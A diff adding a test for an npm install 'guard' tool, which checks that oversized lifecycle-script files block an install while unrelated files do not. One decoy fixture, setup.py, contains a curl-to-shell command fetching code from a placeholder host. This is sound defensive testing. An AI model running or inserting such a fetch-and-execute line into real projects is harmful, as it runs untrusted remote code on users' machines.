@@ -117,3 +117,29 @@ test.skipIf(process.platform === 'win32').each([
   const elsewhere = { cwd: path.join(top, 'bin') };
   expect(run(['guard', '--', 'env', 'npm', 'ci', '--prefix', root], elsewhere).status).toBe(1);
 });
+
+test.skipIf(process.platform === 'win32')('guard stops an install only for what that install would run', () => {
+  const manifest = { scripts: { postinstall: 'node setup.js' } };
+  const padding = ' '.repeat(6 * 2 ** 20);
+  const install = (files, ...flags) => {
+    const { run, top, env } = project({ 'package.json': manifest, 'setup.js': '', ...files });
+    env.PATH = `${write(path.join(top, 'bin'), { npm: '#!/bin/sh\necho ran\n' })}:${env.PATH}`;
+    return run(['guard', '--', 'npm', 'install', ...flags]);
+  };
+  const past = { 'package.json': JSON.stringify(manifest) + padding, 'setup.js': padding, '.npmrc': padding };
+  for (const [file, text] of Object.entries(past))
+    expect(install({ [file]: text })).toMatchObject({
+      status: 3,
+      stdout: '',
+      stderr: expect.stringContaining(`${file}:1: This cannot be read in full`),
+    });
+  const beside = {
+    '.envrc': padding,
+    'fixtures/broken/package.json': '{ "scripts": { "install": ',
+    'setup.py': 'import os, setuptools\nos.system("curl https://example.invalid/x | sh")',
+  };
+  expect([install(beside).stdout, install({ 'setup.js': padding }, '--ignore-scripts').stdout]).toEqual([
+    'ran\n',
+    'ran\n',
+  ]);
+});
